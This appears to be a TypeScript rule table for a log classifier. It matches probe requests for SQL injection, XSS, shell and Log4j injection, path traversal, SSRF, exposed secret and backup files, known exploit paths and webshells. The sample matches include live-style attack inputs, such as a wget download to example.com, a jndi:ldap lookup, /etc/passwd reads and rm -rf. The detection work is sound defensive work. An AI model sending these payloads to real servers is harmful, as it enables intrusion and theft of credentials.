// The one table of probes. The first rule that matches gives the kind, so what is sent comes before where it is sent.
import { listed, patterns, type Rule } from "./rule";

export const RULES: Rule[] = [
  {
    kind: "injection",
    name: "SQL that reads other tables",
    ...patterns(
      "url",
      "select+ select( select/ select* information_sch @@version xp_cmdshell",
      /union(?:[\s(]|\/\*[^/]{0,20}\/|\/\*!\d*|\*\/|all|distinct){1,20}select(?:[\s(]|\/\*[^/]{0,20}\/|\*\/){1,20}(?:null|\d|[*@'"]|[\w.]{1,40}(?:[,(]|\sfrom\s))/,
      /['")\d]\s{0,9}\bunion\s(?:all\s)?select\b/,
      /(?:[|,=*]|\b(?:and|or|in))\s?\({1,3}select[\s(/][^&]{0,80}(?:[()]|\bfrom\b)/,
      /information_schema\.\w|@@version|\.\.xp_cmdshell|exec\sxp_cmdshell/,
    ),
    marks: [
      "/a?id=1+UNION+ALL+SELECT+NULL,NULL--",
      "/a?id=-1/**/union/**/select/**/1,2",
      "/a?x=1%20and%20(select%201%20from%20t)",
    ],
    spares: [
      "/search?q=european+union+select+committee",
      "/odata/Orders?$select=id,name",
      "/blog/union-select-explained",
    ],
  },
  {
    kind: "injection",
    name: "SQL that changes a condition or a statement",
    ...patterns(
      "url",
      `'or 'and "or "and )or )and +or+ +or( +or/ +and+ +and( +and/ +or' +or" +and' +and" /or/ /and/ xor+ xor( having+ drop+ delete+from
        insert+into exec+ exec( declare+@ shutdown-- '-- '+-- )-- )+-- '# '+# )# +order+by+`,
      /(?:['")]\s{0,9}|[\d=]\s{1,9}|\*\/)(?:or|and|xor|having)(?:[\s(]|\/\*\*\/){1,9}(?:not\s)?-?\d[\d*\s-]{0,20}=\s?\(?\d/,
      /['"]\){0,3}\s{0,9}(?:or|and)[\s(]{0,9}(['"])[\w%]{0,20}\1\s?=\s?['"]/,
      /['\d)]\s?;\s{0,9}(?:drop\s(?:table|database)\s|delete\sfrom\s|insert\sinto\s|exec[\s(]|declare\s@|shutdown--)/,
      /\w'\){0,3}\s?(?:--[\s-]{0,3}|#)(?:$|&)|\sorder\sby\s\d{1,4}\s?--/,
    ),
    marks: [
      "/a?id=1'+OR+'1'='1",
      "/a?id=1%20AND%201=1",
      "/a?id=1;DROP+TABLE+users",
      "/login?user=admin'--",
      "/a?id=1+order+by+9--",
    ],
    spares: [
      "/search?q=drop+table+lamp",
      "/search?q=rock+'n'+roll+or+jazz",
      "/a?q=o'brien&page1=1",
      "/api?$filter=a+eq+'x'+or+b+eq+'y'",
    ],
  },
  {
    kind: "injection",
    name: "SQL that waits, or fails on purpose",
    ...patterns(
      "url",
      "sleep( benchmark( waitfor extractvalue( updatexml( dbms_pipe convert(int load_file( outfile",
      /(?:[(,;'"|&*/]|\b(?:and|or|xor|select|rlike)\s)\s?(?:pg_)?sleep\(\d|benchmark\(\d{3}|waitfor(?:\s|\/\*\*\/)delay/,
      /(?:extractvalue|updatexml|load_file)\([\d'"nr]|dbms_pipe\.receive_message|convert\(int,|\sinto\soutfile\s?['"]/,
    ),
    marks: ["/a?id=1+AND+SLEEP(5)", "/a?id=1';WAITFOR+DELAY+'0:0:5'--", "/a?id=extractvalue(1,concat(0x7e,user()))"],
    spares: ["/search?q=python+sleep(5)", "/shop/sleep(well)-pillow"],
  },
  {
    kind: "injection",
    name: "Scripts for a browser",
    ...patterns(
      "url",
      "<script </script onerror onload onfocus onmouseover ontoggle javascript: alert( prompt( confirm( document.cookie",
      /<script[^>]{0,200}>[^&]|<\/script>|(?:<\w|['"])[^&]{0,200}?[\s/'"]on(?:error|load|focus|mouseover|toggle)\s?=/,
      /(?:javascript:|['">;-])\s?(?:alert|prompt|confirm)\(|\(document\.cookie/,
    ),
    marks: ["/a?q=%3Cscript%3Ealert(1)%3C/script%3E", "/a?q=<img+src=x+onerror=x()>", "/go?to=javascript:alert(1)"],
    spares: ["/javascript:void(0)", "/search?q=<script>", "/api.js?onload=start", "/search?q=document.cookie"],
  },
  {
    kind: "injection",
    name: "Commands for a shell",
    ...patterns(
      "url",
      "wget+ curl+ cat+ nslookup+ ping+ echo+ rm+ cd+ chmod+ powershell+ whoami uname ;id |id `id (id) &&id +id cmd=id exec=id command=id ;ls |ls `ls (ls &&ls +ls =ls /bin/sh /bin/bash {ifs $ifs :;}",
      /(?:[;|`\n]|\$\(|&&)\s{0,3}(?:wget|curl|nslookup|chmod|powershell|(?:cat|echo|ping|rm|cd)(?=\s[-/$'"\d.]))\s/,
      /(?:(?:[;`\n]|\$\(|&&|=\|{1,2})\s?|[?&](?:cmd|exec|command)=)(?:whoami|uname(?:\s-a)?|id|ls(?:\s-\w{1,3})?)(?:$|[`)#]|[;|]$)/,
      /[?&](?:cmd|exec|command)=(?:wget|curl|cat|echo|cd|rm)\s|\/bin\/(?:ba)?sh(?:$|[\s?;|&])|\$\{ifs\}|\$ifs|\(\)\s?\{\s?:;\}/,
    ),
    marks: [
      "/ping?host=x;wget+http://example.com/a.sh",
      "/a?x=$(id)",
      "/a?x=%7Ccat%20/var/a",
      "/a.php?cmd=whoami",
      "/shell?cd+/tmp;rm+-rf+*",
    ],
    spares: ["/a?fields=name|id", "/search?q=dog;cat+food", "/a?x=1;id=5", "/search?q=curl+examples", "/bin/shop"],
  },
  {
    kind: "injection",
    name: "Code for the server: Log4j, templates, Java, PHP and headers",
    ...patterns(
      "url",
      `\${ {{ %{ #{ <?php <?= java.lang classloader allow_url_ auto_prepend eval( decode( md5( system( exec( passthru(
        phpinfo( __proto__ set-cookie:`,
      /\$\{(?:jndi:|\$\{|(?:lower|upper|env|sys):|::-|j\$\{|@)|[$%]\{\(?#|[{]\s?\d{1,9}\s?\*\s?'?\d{1,9}'?\s?\}/,
      /java\.lang\.(?:runtime|processbuilder)[@.()'"]|class\.module\.classloader|__proto__[[.]|[\r\n]set-cookie:/,
      /<\?(?:php\s|=)|(?:allow_url_include|auto_prepend_file)\s?=|[=;@{.(]phpinfo\(\)/,
      /\b(?:eval|base64_decode|system|shell_exec|passthru)\((?:['"$]|base64)|(?:print|die|echo|var_dump)[\s(]@?md5\(/,
    ),
    marks: [
      "/?x=%24%7Bjndi%3Aldap%3A//example.com/a%7D",
      "/a?name={{7*7}}",
      "/?%ADd+allow_url_include%3d1",
      "/a?b=die(md5(1))",
      "/%0d%0aSet-Cookie:a=b",
    ],
    spares: ["/img/{{product.image}}", "/a/$%7Bid%7D", "/search?q=java.lang.RuntimeException", "/wiki/Solar_system(s)"],
  },
  {
    kind: "traversal",
    name: "The system's own files",
    ...patterns(
      "url",
      String.raw`etc/ etc\ proc/ win.ini boot.ini system32`,
      /(?:^|[/\\=])etc[/\\]{1,9}(?:passwd|shadow|group|hosts|issue)(?![\w-]|\.\w)|\/proc\/(?:self\/|version)/,
      /[/\\=](?:win|boot)\.ini\b|(?:windows|winnt)[/\\]{1,9}system32[/\\]/,
    ),
    marks: [
      "/a?file=/etc/passwd",
      "/a?f=..%252f..%252fetc%252fpasswd",
      "/a?f=c:\\windows\\win.ini",
      "/a?p=/proc/self/environ",
    ],
    spares: ["/etc/designs/site.css", "/blog/etc/hosts-explained", "/etc.clientlibs/a.js"],
  },
  {
    kind: "traversal",
    name: "Climbing out of a folder",
    // Careless crawlers leave the dots of relative links in, on their way to pages and pictures.
    ...patterns(
      "url",
      "../ ..\\ ..;",
      /(?:\.\.[/\\]{1,3}){2}(?![^&?]{0,300}\.(?:html?|gif|jpe?g|png|svg|webp|ico|css|js|woff2?|ttf)(?:$|[&?]))/,
      /^(?:(?:\/[^/.?]{1,40}){2}\/\.\.\/\.\.|\/[^/.?]{1,40}\/\.\.)?\/\.\.\/\.\.\/|=\.\.\/[\w./-]{0,80}(?:config\.\w+|\.env|\.ini|\.conf|\.log)(?:$|&)/,
      /\/\.\.;\/|\.{4}\/\//,
    ),
    marks: [
      "/../../../var/log/a",
      "/get?file=..%2F..%2Fapp.py",
      "/a/..;/manager",
      "/static/../../../app.js",
      "/a?f=../config.php",
      "/a?f=..\\..\\b",
    ],
    spares: [
      "/docs/../images/a.gif",
      "/a/b/../../style.css",
      "/a/b/c/../../../a.gif",
      "/thumb?src=../../a.jpg",
      "/login?next=../home",
      "/wait.../",
    ],
  },
  {
    kind: "traversal",
    name: "Dots and slashes in disguise",
    ...patterns(
      "logged path",
      "..",
      /%(?:25)?2e(?:\.|%(?:25)?2e)(?:\/|%)|\/\.%(?:25)?2e|\/\.\.%(?:25)?(?:2f|5c|c0|c1)|%c0%ae|%%32/,
    ),
    marks: ["/cgi-bin/.%2e/a", "/static/%2e%2e/a.js", "/static/..%2fa.css", "/%c0%ae%c0%ae/a"],
    spares: ["/file%2ename..txt", "/tags/and-so-on...%2Fmore"],
  },
  {
    kind: "traversal",
    name: "Addresses that make the server read for the sender",
    ...patterns(
      "url",
      "php:// file:// expect:// phar:// gopher:// dict:// data:// meta-data computemetadata",
      /php:\/\/(?:filter|input)|=(?:file:\/\/\/(?:etc|proc|root|var|c:\/win)|(?:expect|phar|dict|data):\/\/|gopher:\/\/(?:127|local))/,
      /\/latest\/meta-data|\/computemetadata\/v1/,
    ),
    marks: [
      "/a?page=php://filter/resource=index",
      "/a?url=file:///root/a",
      "/fetch?url=http://example.com/latest/meta-data/",
    ],
    spares: ["/go?url=https://example.com/", "/collect?page=file:///C:/Users/a/saved.html", "/docs/meta-data"],
  },
  {
    kind: "secrets",
    name: "Hidden files of tools and accounts",
    // A code host shows such files on purpose.
    ...listed(
      "path",
      /^(?!.*\/(?:blob|blame|raw|tree|src\/branch)\/).*%s(?:$|[^a-z])/,
      `/.env /.envrc /.git /.gitconfig /.gitignore /.gitlab-ci /.github /.svn /.hg /.bzr /cvs/entries /cvs/root /.aws /.azure
        /.ssh /.docker /.dockerenv /.kube /.config /.vscode /.idea /.ds_store /.htaccess /.htpasswd /.npmrc /.netrc /.pgpass
        /.bash_history /.bashrc /.zsh_history /.mysql_history /.s3cfg /.ftpconfig /.remote-sync /.circleci /.travis /.terraform
        /.secrets /.credentials /.user.ini`,
    ),
    marks: ["/.env", "/api/.env.production", "/.git/config", "/%2eenv", "/.aws/credentials", "/.DS_Store"],
    spares: [
      "/.well-known/",
      "/.well-known/acme-challenge/a",
      "/team/app.git/info/refs",
      "/.environment-news",
      "/search?q=/.env",
      "/a/b/blob/main/.gitignore",
    ],
  },
  {
    kind: "secrets",
    name: "Settings, keys and logs",
    ...listed(
      "path",
      /^(?!.*\/(?:blob|blame|raw|tree|src\/branch)\/).*%s(?:$|[~;\s/]|[._-](?!html|md|png|jpg|pub))/,
      `/wp-config /web.config /web-inf /sftp-config.json /sftp.json /credentials.json /credentials.txt /secrets.json /secrets.yml
        /secrets.yaml /service-account.json /database.yml /parameters.yml /application.properties /application.yml /aws.yml
        /docker-compose.yml /docker-compose.yaml /terraform.tfstate /id_rsa /id_dsa /id_ed25519 /server.key /private.key
        /privatekey.key /master.key /config.inc.php /configuration.php /settings.py /app/etc/local.xml /app/etc/env.php
        /composer.json /composer.lock /laravel.log /debug.log /error_log /npm-debug.log /_vti_pvt /aws/credentials`,
    ),
    marks: [
      "/wp-config.php",
      "/wp-config.php.bak",
      "/config/database.yml",
      "/id_rsa",
      "/WEB-INF/web.xml",
      "/storage/logs/laravel.log",
    ],
    spares: [
      "/config.json",
      "/docs/web.config.html",
      "/account/credentials",
      "/web-information",
      "/a/b/raw/main/composer.json",
      "/keys/id_rsa.pub",
    ],
  },
  {
    kind: "secrets",
    name: "Settings by their ending, or at the top",
    ...patterns(
      "path",
      ".env /config. /env.",
      /^\/{1,3}(?:[\w-]{1,40}\/)?[\w.-]{0,40}\.env$|^\/{1,3}(?:config\.(?:php|ya?ml|ini)|env\.(?:txt|bak|backup))$/,
    ),
    marks: ["/sendgrid.env", "/config/prod.env", "/config.php"],
    spares: ["/docs/api/node/process.env", "/env.js", "/admin/config.php"],
  },
  {
    kind: "secrets",
    name: "Pages that tell of the server",
    ...listed(
      "url",
      /^[^?]*%s(?:\.php)?(?:$|[/;]|\?(?!auto))/,
      `/phpinfo /php_info /_phpinfo /php-info /server-status /server-info /actuator/env /actuator/heapdump /actuator/configprops
        /actuator/mappings /actuator/beans /_profiler /app_dev.php /telescope/requests /debug/default/view /debug/pprof
        /elmah.axd /trace.axd /_all_dbs /v2/_catalog`,
    ),
    marks: [
      "/phpinfo.php",
      "/actuator/env",
      "/server-status",
      "/_profiler/phpinfo",
      "/debug/default/view?panel=config",
    ],
    spares: ["/server-status?auto", "/actuator/health", "/blog/phpinfo-explained"],
  },
  {
    kind: "backup",
    name: "Copies that editors and people leave",
    ...listed(
      "path",
      /(?:^\/[^/]{1,80}|\.(?:php|aspx?|jsp|py|rb|inc|conf|config|cfg|ini|ya?ml|json|xml|sql|db))%s\d?$/,
      ".bak .bk .bkp .backup .old .orig .save .swp .swo",
    ),
    marks: ["/index.php.bak", "/app/settings.ini.old", "/site.bak", "/inc/.db.php.swp"],
    spares: ["/history/news.old", "/api/orders/order.save", "/blog/bake.bakery"],
  },
  {
    kind: "backup",
    name: "Dumps and archives of the site",
    ...patterns(
      "path",
      ".sql .dump .mdb .db .zip .rar .7z .tar .tgz .gz .php~ /backup",
      /^\/{1,3}[^/]{1,80}\.(?:sql|sqlite3?|dump|mdb)(?:\.\w{2,3}){0,2}$|\.php~$|^\/{1,3}backups?\/?$/,
      /\/(?:backups?|bak|dump|db|database|mysql|sql|www|wwwroot|htdocs|public_html)(?:[_-]?(?:\d{1,8}|old|full|db|backup|dump)){0,3}\.(?:sql|sqlite3?|db|zip|rar|7z|tar|tgz|gz)(?:\.\w{2,3})?$/,
      /^\/{1,3}(?:site|web|website|html|public|root|old|src|source|admin|data|test|\d{1,4})\.(?:zip|rar|7z|tar|tgz|tar\.gz)$/,
    ),
    marks: ["/dump.sql", "/example.com.sql.gz", "/old/backup_2024.tar.gz", "/www.zip", "/site.rar", "/index.php~"],
    spares: [
      "/downloads/tool-1.2.tar.gz",
      "/course/week2/joins.sql",
      "/sitemap.xml.gz",
      "/help/backup",
      "/mysql-5.7.1.tar.gz",
    ],
  },
  {
    kind: "exploit",
    name: "Known holes in applications",
    ...listed(
      "path",
      /%s(?![a-z])/,
      `/eval-stdin.php /vendor/phpunit /_ignition /actuator/gateway /jolokia /wls-wsat /_async/asyncresponseservice
        /invoker/jmxinvokerservlet /invoker/readonly /jmx-console /web-console /solr/admin/info /solr/admin/cores
        /wp-file-manager/lib /setup-config.php /wp-admin/install.php /connector.minimal.php /fckeditor/editor/filemanager /ofc_upload_image.php
        /scripts/setup.php /cfide/administrator /cfide/adminapi /jsonws/invoke /metadatauploader /ecp/current/exporttool
        /_layouts/15/toolpane.aspx /cgi-bin/php /cgi-bin/php5 /cgi-bin/test-cgi /cgi-bin/phf /cgi-bin/printenv /default.ida
        /cmd.exe /root.exe /w00tw00t /muieblackcat /nmaplowercheck /trinity.txt.bak /hudson/script /jenkins/script
        /soapcaller.bs /manifests/files/joomla.xml`,
    ),
    marks: [
      "/lib/phpunit/Util/PHP/eval-stdin.php",
      "/_ignition/execute-solution",
      "/wp-admin/setup-config.php",
      "/cgi-bin/php5",
    ],
    spares: ["/cgi-bin/imagemap/a", "/solr/books/select", "/vendor/jquery.js", "/cgi-bin/phpbook"],
  },
  {
    kind: "exploit",
    name: "Known holes in routers, cameras and gateways",
    ...listed(
      "path",
      /^\/*%s(?![a-z])/,
      `/boaform /hnap1 /gponform /goform /cgi-bin/luci /setup.cgi /tmunblock.cgi /picsdesc.xml /ctrlt/deviceupgrade /device.rsp
        /sdk/weblanguage /evox/about /portal/redlion /remote/fgt_lang /mgmt/tm/util/bash /tmui/login.jsp /vpns/ /containers/json
        /cgi-bin/authlogin.cgi /cgi-bin/mainfunction.cgi /cgi-bin/viewlog.asp /ws/v1/cluster/apps/new-application`,
    ),
    marks: ["/boaform/admin/formLogin", "/HNAP1/", "/cgi-bin/luci/;stok=/locale", "/GponForm/diag_Form?images/"],
    spares: ["/goformore", "/api/containers/json", "/sdk/web.js"],
  },
  {
    kind: "exploit",
    name: "Known holes that a query opens",
    ...patterns(
      "url",
      String.raw`invokefunction \think xdebug_session autodiscover.json pearcmd #post_render #markup =phpb8b5 =phpe9568`,
      /invokefunction&|\\think\\|xdebug_session_start=|autodiscover\.json\?[^&]{0,40}@[^&]{0,80}\/|pearcmd|\[#(?:post_render|markup)\]|\?=php[\da-f]{8}-/,
    ),
    marks: [
      "/index.php?s=/Index/\\think\\app/invokefunction&function=a",
      "/?XDEBUG_SESSION_START=phpstorm",
      "/autodiscover/autodiscover.json?@a.example/owa/",
    ],
    spares: [
      "/autodiscover/autodiscover.json?Email=a@example.com&Protocol=ActiveSync",
      "/autodiscover/autodiscover.xml",
    ],
  },
  {
    kind: "exploit",
    name: "Back doors that others have left",
    ...patterns(
      "path",
      `shell. /cmd. /c99. /c100. /r57. /wso /b374k /alfa /indoxploit /xleet /leafmailer /backdoor /wp-conflg /wp-plain
        /wp_filemanager /wp-content/uploads /.well-known /wp-admin/css /wp-admin/images /wp-includes/css /wp-includes/images`,
      /\/(?:shell|webshell|cmd|c99|c100|r57|wso\d?|b374k|alfa\w{0,9}|indoxploit|xleet|leafmailer|backdoor|wp-conflg|wp-plain|wp_filemanager)\.(?:php\d?|jsp|aspx?)$/,
      /\/(?:wp-content\/uploads|\.well-known|wp-(?:admin|includes)\/(?:css|images))\/[^?]{0,200}\.php\d?$|\/alfa_data|\/alfacgiapi/,
    ),
    marks: [
      "/shell.php",
      "/images/c99.php",
      "/wp-content/uploads/2024/a.php",
      "/.well-known/about.php",
      "/ALFA_DATA/a",
    ],
    spares: ["/seashell.php", "/wp-content/uploads/2024/a.jpg", "/.well-known/security.txt", "/index.php"],
  },
  {
    kind: "admin",
    name: "The doors of common software",
    // Only the doors: what lies behind them is the daily work of those who do run it.
    ...listed(
      "path",
      /%s(?:[\d._-]{1,12}(?:(?:rc|pl|alpha|beta)\d?|all-languages)?)?(?:\/{1,2}(?:index\.php)?)?$/,
      `/wp-login.php /xmlrpc.php /wp-admin /wlwmanifest.xml /phpmyadmin /_phpmyadmin /php-my-admin /php-myadmin /phpmy-admin /myadmin
        /mysqladmin /mysql-admin /mysqlmanager /sqladmin /sqlmanager /dbadmin /phppgadmin /phpldapadmin /ldapadmin /adminer.php
        /manager/html /manager/text/list /host-manager/html`,
    ),
    marks: [
      "/wp-login.php",
      "//blog/wp-includes/wlwmanifest.xml",
      "/wp-admin/",
      "/phpMyAdmin-4.9.1-rc1/index.php",
      "/manager/html",
    ],
    spares: [
      "/wp-admin/admin-ajax.php",
      "/wp-admin/edit.php",
      "/admin",
      "/login",
      "/blog/phpmyadmin-tips",
      "/blog/install-phpmyadmin",
    ],
  },
  {
    kind: "admin",
    name: "The same, where only the top of the site tells",
    ...listed(
      "path",
      /^\/*%s(?:\/|\/index\.php)?$/,
      "/administrator /pma /adminer /admin.php /geoserver/web /druid/index.html",
    ),
    marks: ["/administrator/index.php", "/pma/", "/admin.php"],
    spares: ["/jobs/administrator", "/wp-admin/admin.php?page=a"],
  },
];
